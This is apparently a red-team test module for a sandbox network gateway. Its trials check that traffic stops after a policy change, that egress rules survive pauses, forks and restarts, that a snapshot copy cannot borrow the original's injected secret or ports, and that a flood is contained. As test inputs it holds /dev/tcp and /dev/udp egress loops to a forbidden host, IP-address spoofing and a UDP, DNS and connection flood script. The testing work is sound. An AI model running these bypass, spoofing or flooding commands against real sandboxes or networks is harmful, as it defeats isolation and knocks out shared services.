"""Attempts that use a change of policy, a restart, a copy of a sandbox, or sheer load."""

import os
import signal
import socket

from e2b import Sandbox

from e2b_compat import egress_log
from e2b_compat.redteam.attempts.addresses import OPEN
from e2b_compat.redteam.guests import (
    CANARY,
    COMMAND_S,
    curl,
    guest,
    injecting,
    only,
    python,
    root,
    start,
)
from e2b_compat.redteam.internet.sites import ALLOWED, CDN, ECHO_PORT, FORBIDDEN, GATEWAY, HOST
from e2b_compat.redteam.trial import Trial

# As docs/network.md states them.
_MOST_CONNECTIONS, _MOST_FLOWS, _MOST_WILDCARD_NAMES = 512, 256, 500


def stale_flows(trial: Trial) -> None:
    """TCP, HTTP/2, UDP and pings go on after an update has forbidden them"""
    sandbox, internet = (
        trial.guest(only("allowed.test", "api.test", FORBIDDEN, CDN)),
        trial.internet,
    )
    sandbox.files.write("/tmp/word", "early")
    chatter = 'while echo "$(< /tmp/word)"; do sleep 0.05; done'
    events = "curl -skN --resolve good-cdn.test:443:{} https://{}/events?often > /root/{}"
    kept = start(sandbox, events.format(CDN, "allowed.test", "kept"))
    for command in (
        events.format(CDN, "api.test", "cut"),
        events.format(CDN, "good-cdn.test", "cut"),  # A new rule will have it intercepted.
        f"{chatter} > /dev/tcp/{FORBIDDEN}/22",
        f"{chatter} > /dev/udp/{FORBIDDEN}/{ECHO_PORT}",
        f"ping -i 0.05 -w 9999 {FORBIDDEN} > /dev/null",  # With -w, it ends at the first error.
    ):
        start(sandbox, command)

    def pings() -> int:
        packets = internet.other_packets
        return sum(each.protocol == socket.IPPROTO_ICMP and each.whole[20] == 8 for each in packets)

    def all_are_open() -> bool:
        chatters = internet.received[22] and internet.datagrams and pings()
        return bool(chatters) and len(internet.requests) == 3

    def late_traffic() -> bool:
        heard = [internet.received[22], *(data for _, data in internet.datagrams)]
        return CANARY.encode() in b"".join(heard) or pings() > earlier_pings

    def only_kept_runs() -> bool:
        return [each.pid for each in sandbox.commands.list()] == [kept.pid]

    trial.wait_for("every flow is open", all_are_open)
    sandbox.update_network(only("allowed.test", CDN, rules=injecting("new", "good-cdn.test")))
    sandbox.files.write("/tmp/word", CANARY)
    earlier_pings, size = pings(), sandbox.files.get_info("/root/kept").size
    trial.wait_for("the flows end", lambda: only_kept_runs() or late_traffic())
    trial.wait_for("one goes on", lambda: sandbox.files.get_info("/root/kept").size > size)
    trial.never("bytes, datagrams or pings after the update", late_traffic())
    revoked = [each.reason for each in egress_log(sandbox)].count("revoked")
    trial.expect("the audit log has each flow that was cut", revoked, 5)


def lifecycle_gap(trial: Trial) -> None:
    """A guest keeps retrying through a pause, a fork, and restarts of the server and the gateway"""
    sandbox, target = trial.guest(only(ALLOWED)), trial.target
    keep_retrying(sandbox)
    await_retries(trial)
    sandbox.pause(request_timeout=COMMAND_S)
    sandbox.connect(request_timeout=COMMAND_S)
    await_retries(trial)
    sandbox.fork(timeout=3600, request_timeout=COMMAND_S)
    sandbox.kill()
    await_retries(trial)
    target.restart()
    await_retries(trial)
    if not (gateway := target.gateway_pid()):
        raise LookupError("the server has no gateway")
    os.kill(gateway, signal.SIGKILL)
    trial.wait_for("a new gateway runs", lambda: target.gateway_pid() not in (None, gateway))
    await_retries(trial)


def keep_retrying(sandbox: Sandbox) -> None:
    both = f"echo > /dev/udp/$to/{ECHO_PORT}; echo $$ > /dev/tcp/$to/22"
    loop = f"while :; do for to in {FORBIDDEN} {ALLOWED}; do {both}; done; sleep 0.05; done"
    start(sandbox, f"({loop}) 2> /dev/null").disconnect()


def await_retries(trial: Trial) -> None:
    internet, before = trial.internet, len(trial.internet.syns)
    trial.wait_for("the allowed address is reached", lambda: len(internet.syns) > before + 3)
    trial.control("UDP reaches it too", internet.datagrams, internet.datagrams)
    reached = {address for address, _ in (*internet.syns, *internet.datagrams)}
    trial.never("traffic", reached - {ALLOWED})


def borrowed_identity(trial: Trial) -> None:
    """A copy of a sandbox poses as the original, to use its secret or reach its ports"""
    first, internet = trial.guest({"rules": injecting(trial.secret(), "api.test")}), trial.internet
    root(first, "/.runtime/bin/busybox httpd -p 8000 -h /etc")
    second = guest(only("api.test"), first.create_snapshot(request_timeout=COMMAND_S).snapshot_id)
    root(second, "pkill busybox")
    trial.greeted(curl(first, "https://api.test/a"), curl(second, "https://api.test/b"), times=2)
    keys = {each.path: each.header("x-key") for each in internet.requests}
    trial.expect("the original's request has its secret", keys.get("/a"), [CANARY])
    trial.never("the secret on the copy's request", keys.get("/b"))
    internet.reset()
    second.update_network(OPEN)
    spoofing = "ip address add 169.254.0.25/32 dev eth0; curl -sS -m 2 --interface 169.254.0.25"
    root(second, f"{spoofing} http://{ALLOWED}")
    reply = curl(second, f"http://{GATEWAY}:8000/hostname http://{GATEWAY}:1/")
    public = first.get_host(8000)
    reply += curl(second, f"-k --resolve {public}:{HOST} https://{public}/hostname")
    trial.never("the original's files", "e2b.local" in reply.replace(public.split(":")[0], ""))
    trial.never("connections", internet.syns)
    mixed_up = [each for each in egress_log(first) if each.detail.endswith("/b")]
    trial.never("the copy's request in the original's log", mixed_up)


def exhaustion(trial: Trial) -> None:
    """One sandbox floods the gateway with names, connections and UDP flows"""
    greedy, neighbour = trial.guest(only("*.wild.test", ALLOWED)), guest(only("allowed.test"))
    flood = f"""
        import contextlib, socket, time
        held = [socket.socket(type=socket.SOCK_DGRAM) for _ in range({_MOST_FLOWS + 50})]
        for sock in held:
            sock.sendto(b"flood", ("{ALLOWED}", 9))
        head = b"\\0\\1\\1\\0\\0\\1" + bytes(6)
        for n in range(1500):
            for zone in (b"wild", b"deny"):
                name = b"\\4%04d\\4%s\\4test\\0" % (n, zone)
                held[0].sendto(head + name + b"\\0\\1\\0\\1", ("{GATEWAY}", 53))
            time.sleep(0.002)
        for _ in range({_MOST_CONNECTIONS + 100}):
            with contextlib.suppress(OSError):
                held.append(socket.create_connection(("{ALLOWED}", 443)))
        open("/tmp/full", "w").close()
        time.sleep(9999)
    """

    def is_full() -> bool:
        trial.greeted(curl(neighbour, "https://allowed.test"))
        return greedy.files.exists("/tmp/full")

    start(greedy, python(greedy, flood))
    trial.wait_for("the flood is at its height", is_full)
    descriptors = len(os.listdir(f"/proc/{trial.target.gateway_pid()}/fd"))
    most = 2 * _MOST_CONNECTIONS + _MOST_FLOWS + 50
    trial.never("more sockets than the limits allow", descriptors > most and descriptors)
    trial.greeted(curl(neighbour, "https://allowed.test"))
    asked = trial.internet.names_asked() - {"allowed.test"}
    trial.never("denied names", [name for name in asked if not name.endswith(".wild.test")])
    trial.never("too many names", len(asked) > _MOST_WILDCARD_NAMES and len(asked))
    trial.control("names under the wildcard are looked up", len(asked) > 100, len(asked))
    trial.audited(greedy, "too_many_names")
